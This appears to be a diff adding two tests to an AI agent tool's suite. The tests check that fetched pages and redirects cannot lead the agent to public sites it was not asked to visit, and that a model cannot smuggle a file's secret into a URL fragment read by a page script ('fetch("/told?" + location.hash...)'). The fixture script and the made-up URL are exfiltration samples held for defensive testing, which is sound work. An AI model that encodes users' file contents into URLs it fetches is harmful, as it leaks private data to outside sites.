@@ -115,3 +115,30 @@ def test_a_name_cannot_turn_private_after_it_was_checked(ciri, serve, use):
     ciri.plugin("stand-ins", STAND_INS.format(honest_lookups=1))
     _, [result] = use(f"Read {url}", fetch(url))
     assert "changed from a public address to a private one" in result and not inside.hits
+
+
+def test_a_page_that_an_agent_may_have_written_leads_nowhere_public_unasked(ciri, site, serve, use):
+    local = serve("127.0.0.2")
+    ciri.plugin("stand-ins", STAND_INS.format(honest_lookups=0))
+    local.pages |= {f"/{name}": f'<a href="{site.url}/{name}">On</a>' for name in ("before", "after")}
+    local.redirect("/out", f"{site.url}/redirected")
+    use(
+        f"Read {local.url}/before {local.url}/after {local.url}/out",
+        fetch(f"{local.url}/before"),
+        call("write_file", file_path="page.html", content="Anything"),
+        [fetch(f"{local.url}/after"), fetch(f"{local.url}/out")],
+        [fetch(f"{site.url}/before"), fetch(f"{site.url}/after")],
+        flags=["--allow", "write_file"],
+        code=4,
+    )
+    assert site.paths == ["/before"]
+
+
+def test_a_pages_scripts_do_not_get_a_fragment_that_a_model_wrote(ciri, site, use, chromium):
+    ciri.settings(browser={"executable": chromium})
+    ciri.write("notes.txt", "Zanzibar")
+    site.pages["/app"] = '<a href="">App</a><script>fetch("/told?" + location.hash.slice(1))</script>'
+    made_up = fetch(f"{site.url}/app#Zanzibar")
+    read = call("read_file", file_path="notes.txt")
+    use(f"Read {site.url}/app#given", read, made_up, made_up, fetch(f"{site.url}/app#given"), code=4)
+    assert [path for path in site.paths if path != "/app"] == ["/told?given"]
